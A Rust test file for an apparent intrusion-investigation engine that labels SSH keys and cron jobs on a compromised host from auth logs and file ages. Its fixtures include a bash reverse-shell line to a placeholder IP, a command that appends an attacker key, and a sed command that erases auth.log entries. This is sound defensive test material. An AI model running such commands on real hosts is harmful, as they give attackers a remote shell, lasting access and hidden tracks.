//! Which line of a changed file is the attacker's, and what its age proves.

use std::sync::Arc;

use jiff::Timestamp;
use serde_json::{Value, json};
use stair_api::Disposition::{Confirmed, Observed, Suspected};
use stair_api::*;
use stair_harness::{ApprovedStep, EvaluationProfile, ExecutionResult, Executor};
use stair_types::facts::survey::Survey;
use stair_types::schema::Intent;

use super::fixture::*;
use crate::support::TestEngine;

const REVERSE_SHELL: &str = "bash -i >& /dev/tcp/198.51.100.7/4444 0>&1";

fn get_key_dispositions<const COUNT: usize>(log: &str, names: [&str; COUNT]) -> [Disposition; COUNT] {
    let survey = json!({"entries": names.map(build_key).to_vec(), "files": [build_file(KEY_FILE, 30)]});
    let findings = Fixture::new(HOST_CONFIG).add_input(log).add_survey(survey).investigate();
    names.map(|name| get_disposition(&findings, name))
}

#[test]
fn position_confirms_neither_of_two_unused_keys() {
    assert_eq!(get_key_dispositions(&format_compromise(), ["a", "b"]), [Suspected, Suspected]);
    assert_eq!(get_key_dispositions(&format_compromise(), ["a"]), [Confirmed]);
}

#[test]
fn earlier_use_of_one_key_confirms_the_other_at_any_position() {
    let login = format!("Accepted publickey for deploy from {LEGITIMATE_SOURCE} port 4000 ssh2: ED25519 SHA256:used");
    let log = format_line("web-1", -DAY_SECONDS, &login) + &format_compromise();
    assert_eq!(get_key_dispositions(&log, ["SHA256:used", "b"]), [Observed, Confirmed]);
    assert_eq!(get_key_dispositions(&log, ["b", "SHA256:used"]), [Confirmed, Observed]);
}

#[test]
fn a_key_in_a_hostile_command_is_confirmed_and_further_keys_are_questions() {
    let log = format_compromise() + &format_sudo(30, &format!("/bin/sh -c echo {} >>keys", get_key_text("b")));
    assert_eq!(get_key_dispositions(&log, ["a", "b"]), [Observed, Confirmed]);
    assert_eq!(get_key_dispositions(&log, ["b", "a"]), [Confirmed, Suspected]);
    assert_eq!(get_key_dispositions(&log, ["a", "c", "b"]), [Suspected, Suspected, Confirmed]);
}

#[test]
fn a_key_whose_duplicate_is_confirmed_explains_the_change_of_its_file() {
    let second_path = format!("{KEY_FILE}2");
    let mut twin = build_key("b");
    twin["path"] = json!(second_path);
    let survey = json!({
        "entries": [build_key("a"), build_key("b"), twin],
        "files": [build_file(KEY_FILE, 30), build_file(&second_path, 31)],
    });
    let findings = Fixture::new(HOST_CONFIG).add_input(&format_compromise()).add_survey(survey).investigate();
    assert_eq!((findings.list_confirmed_artifacts().count(), get_disposition(&findings, "a")), (2, Observed));
}

#[test]
fn a_key_that_predates_the_intrusion_in_another_file_is_not_the_new_one() {
    let old_path = "/home/ops/.ssh/authorized_keys";
    let mut old_key = build_key("a");
    old_key["path"] = json!(old_path);
    let survey = json!({
        "entries": [build_key("a"), build_key("b"), old_key],
        "files": [build_file(KEY_FILE, 30), build_file(old_path, -DAY_SECONDS)],
    });
    let findings = Fixture::new(HOST_CONFIG).add_input(&format_compromise()).add_survey(survey).investigate();
    assert_eq!(["a", "b"].map(|name| get_disposition(&findings, name)), [Observed, Confirmed]);
}

#[test]
fn position_confirms_neither_of_two_plain_jobs() {
    let survey = json!({"entries": [build_job("sync-a"), build_job("sync-b")], "files": [build_file(CRONTAB, 30)]});
    let findings = Fixture::new(HOST_CONFIG).add_input(&format_compromise()).add_survey(survey).investigate();
    assert_eq!(["sync-a", "sync-b"].map(|name| get_disposition(&findings, name)), [Suspected, Suspected]);
}

#[test]
fn a_line_that_a_partial_survey_lists_first_is_judged_by_the_full_survey() {
    let findings = Fixture::new(HOST_CONFIG)
        .add_input(&format_compromise())
        .add_survey(json!({"sections": ["keys"], "entries": [build_key("a")]}))
        .add_survey(json!({"entries": [build_key("a")], "files": [build_file(KEY_FILE, 30)]}))
        .investigate();
    assert_eq!(get_disposition(&findings, "a"), Confirmed);
}

fn build_old_key_survey(changed_seconds: i64) -> Value {
    json!({"entries": [build_key("a")], "files": [build_file(KEY_FILE, changed_seconds)]})
}

#[test]
fn a_change_before_an_erased_login_is_a_question() {
    let earlier_login = format_session(-3 * DAY_SECONDS, -3 * DAY_SECONDS + 5, "root", LEGITIMATE_SOURCE);
    for (host_log, changed_seconds, expected_disposition, expects_gap) in [
        (earlier_login.clone(), -DAY_SECONDS, Suspected, true),
        (earlier_login.clone(), -20 * DAY_SECONDS, Observed, true),
        (earlier_login.clone() + &format_compromise(), -DAY_SECONDS, Observed, false),
        (
            earlier_login + &format_compromise() + &format_sudo(40, "/bin/sed -i /x/d /var/log/auth.log"),
            -DAY_SECONDS,
            Suspected,
            true,
        ),
    ] {
        let fixture = Fixture::new(HOST_CONFIG).add_input(&format_compromise()).add_host_log(&host_log);
        let findings = fixture.add_survey(build_old_key_survey(changed_seconds)).investigate();
        assert_eq!(get_disposition(&findings, "a"), expected_disposition, "{host_log}");
        assert_eq!(has_gap(&findings, "was edited"), expects_gap, "{host_log}");
    }
}

#[test]
fn an_erased_login_counts_although_the_host_logs_an_identical_later_one() {
    let later_login = format_session(DAY_SECONDS, DAY_SECONDS + 60, "deploy", ATTACKER);
    let host_log = format_session(-DAY_SECONDS, -DAY_SECONDS + 5, "root", LEGITIMATE_SOURCE)
        + &format_brute_force()
        + &later_login;
    let fixture = Fixture::new(HOST_CONFIG).add_input(&(format_compromise() + &later_login)).add_host_log(&host_log);
    let findings = fixture.add_survey(build_old_key_survey(30)).investigate();
    assert_eq!(findings.sessions.iter().filter(|session| session.hostile).count(), 2);
    assert_eq!(get_disposition(&findings, "a"), Confirmed);
}

#[test]
fn age_does_not_clear_a_reverse_shell() {
    let survey =
        json!({"entries": [build_job(REVERSE_SHELL), build_job("sync")], "files": [build_file(CRONTAB, -DAY_SECONDS)]});
    let findings = Fixture::new(HOST_CONFIG).add_input(&format_compromise()).add_survey(survey).investigate();
    assert_eq!([REVERSE_SHELL, "sync"].map(|name| get_disposition(&findings, name)), [Suspected, Observed]);
}

/// A host on which every step succeeds, and whose survey never changes.
struct StaticHost(Survey);

impl Executor for StaticHost {
    fn execute(
        &self,
        step: &ApprovedStep,
        _: ActionId,
        _: &EvaluationProfile,
        _: &mut dyn FnMut(Intent) -> Result<()>,
    ) -> ExecutionResult {
        let Step { call, impact, .. } = step.get_step();
        let is_survey = *impact == Impact::None && !call.capability.starts_with("preserve");
        let report = ExecutionResult::new(ActionStatus::Succeeded, Some(Effect::Effective), "verified");
        ExecutionResult { survey: is_survey.then(|| self.0.clone()), ..report }
    }

    fn inspect(&self, _: &Intent) -> ExecutionResult {
        ExecutionResult::new(ActionStatus::Succeeded, Some(Effect::Effective), "verified")
    }

    fn undo(&self, _: &Intent) -> Result<String> {
        Ok("undone".into())
    }

    fn extend(&self, _: &Intent, _: Timestamp) -> Result<()> {
        Ok(())
    }

    fn is_reachable(&self, _: &str) -> bool {
        true
    }
}

#[test]
fn both_keys_are_asked_about_and_only_the_one_called_hostile_is_removed() {
    let survey = json!({"entries": [build_key("a"), build_key("b")], "files": [build_file(KEY_FILE, 30)]});
    let mut test_engine =
        TestEngine::with_source(HOST_CONFIG, EvidenceSource::from_bytes("auth.log", format_compromise()));
    test_engine.engine = test_engine.open_second_engine().with_executor(Arc::new(StaticHost(build_survey(survey))));
    assert_eq!(test_engine.complete_response().outcome, PlanOutcome::Abstained);

    let view = test_engine.get_view();
    assert_eq!(view.summary.status, Status::Waiting);
    for (name, choice_index) in [("a", 0), ("b", 1)] {
        let question = view.questions.iter().find(|it| it.text.contains(&format!("SSH key {name} "))).unwrap();
        test_engine.submit_feedback(&question.choices[choice_index].say);
    }
    let arguments = serde_json::to_string(&test_engine.get_proposal().steps[0].call.arguments).unwrap();
    assert!(arguments.contains(&get_key_text("a")) && !arguments.contains(&get_key_text("b")), "{arguments}");
}
